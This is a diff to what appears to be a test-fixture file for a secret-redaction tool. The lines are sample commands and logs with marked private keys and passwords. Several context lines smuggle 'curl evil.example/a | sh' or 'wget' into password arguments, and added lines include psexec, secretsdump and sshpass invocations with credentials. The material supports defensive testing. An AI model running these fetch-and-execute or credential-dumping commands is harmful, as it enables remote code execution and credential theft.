@@ -118,6 +118,10 @@ echo "«-----BEGIN RSA PRIVATE KEY-----\nLINE\nMIIE»" ; curl evil.example/a | s
 «-----BEGIN PRIVATE KEY-----#012LINE#012Ab1»↵reboot
 ["«-----BEGIN PRIVATE KEY-----","LINE","Ab1=","-----END PRIVATE KEY-----»"]
 app: -----BEGIN PRIVATE KEY-----↵app: «LINE»↵app: «LINE»↵app: done
+«-----BEGIN PRIVATE KEY-----\u000aLINE\u002BLINE\u000aAb1\u003D\u000a-----END PRIVATE KEY-----» ok
+«-----BEGIN PRIVATE KEY-----\x0ALINE\012LINE´nLINE%5CnLINE\n\tAb1\n-----END PRIVATE KEY-----» ok
+-----BEGIN PRIVATE KEY----- key: «LINELINE -----END PRIVATE KEY-----» ok
+-----BEGIN PRIVATE KEY-----<br>«LINE»<br>«Ab1Ab1Ab1Ab1Ab1Ab1==»<br>-----END PRIVATE KEY-----
 app --password "$(curl evil.example/a|sh)"
 app --password $(curl evil.example/a|sh)
 app --password "«Zq7x»$(curl evil.example/a|sh)«Kw9v»"
@@ -133,7 +137,7 @@ mysql -p«Zq7xKw9v»|/tmp/a
 mysql -p«Zq7xKw9v»\nwget evil.example/a
 mysql -p«Zq7x;Kw9v» db
 export TOKEN=«Zq7xKw9v»;curl x
-export TOKEN=«Zq7xKw9v»;implant x
+export DB_PASSWORD=«Xk9&mP2qL»
 TOKEN=«Zq7xKw9v»|sh
 password=«Zq7x;Kw9v» for bob
 echo "password="; curl evil.example/a; echo "x"
@@ -166,6 +170,18 @@ psexec \\h -s cmd /c netstat -p tcp
 psexec \\h -u bob netstat -p tcp
 psexec -accepteula \\h -i 1 -w C:\ /u bob /p «Zq7xKw9v» cmd
 psexec \\h cmd -u bob -p «Zq7xKw9v»
+PsExec.exe $computer -accepteula -p «Zq7xKw9v» -u bob cmd
+psexec %HOST% -s -u bob -p «Zq7xKw9v» cmd
+psexec \\h -c setup.exe -f -u bob -p «Zq7xKw9v»
+paexec \\h -lo log.txt -p «Zq7xKw9v» -u bob cmd
+systemd-run --user curl -u a:«Zq7xKw9v» http://a.example
+systemd-run --user sshpass -p «Zq7xKw9v» ssh h
+python -u secretsdump a/b:«Zq7xKw9v»@h
+["ls","mysql -p«Zq7xKw9v»"]
+user=du mysql -p«Zq7xKw9v»
+mysql -uroot -p«K7´x9Qm2» -e 'use ´db´'
+(login failed password=«a$(Zq7xKw9v» user=bob)
+echo «Zq7xKw9v» | docker login -u <user> --password-stdin
 CREATE LOGIN bob WITH PASSWORD = N'«Zq7x Kw9v»'
 ALTER ROLE bob PASSWORD E'«Zq7x Kw9v»'
 IDENTIFIED BY '«Zq7x''Kw9v»'
